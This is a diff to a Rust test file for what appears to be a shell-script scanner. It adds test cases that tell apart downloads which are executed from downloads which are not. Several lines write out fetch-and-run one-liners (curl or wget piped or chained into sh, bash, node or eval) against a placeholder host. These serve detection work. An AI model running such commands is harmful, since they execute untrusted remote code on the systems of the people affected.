@@ -3,7 +3,8 @@
 use proptest::prelude::*;
 
 use super::Rule::{self, *};
-use super::file::{Reader, Request};
+use super::file::Reader;
+use super::request::Request;
 use super::shell;
 
 fn scan_with(mut reader: Reader, path: &str, source: &[u8]) -> Vec<(Rule, usize)> {
@@ -61,6 +62,11 @@ fn only_a_download_that_is_run_counts_as_one() {
         "bash <(curl a.example)",
         "eval `wget -O- a.example`",
         "bash -c 'curl a.example|node'",
+        "curl -fsSLo /tmp/x a.example/y && sh /tmp/x",
+        "wget https://a.example/x.sh?v=1; chmod +x x.sh; ./x.sh",
+        "curl a.example > x.js && mv x.js y.js && node y.js",
+        "wget --output-document=x a.example; cat x | bash",
+        "X=$(curl a.example); eval \"${X}\"",
     ] {
         assert!(shell::read(script).runs_download, "{script}");
     }
@@ -71,6 +77,9 @@ fn only_a_download_that_is_run_counts_as_one() {
         "curl a.example | node parse.js",
         "sh build.sh $(curl a.example)",
         "# curl a.example | sh",
+        "curl -o x.tgz a.example && tar xf x.tgz && sh build.sh x.tgz",
+        "curl -o bin/tool a.example/tool && chmod +x bin/tool && bin/tool --version",
+        "curl -o data.json a.example/build.sh; sh build.sh",
     ] {
         assert!(!shell::read(script).runs_download, "{script}");
     }
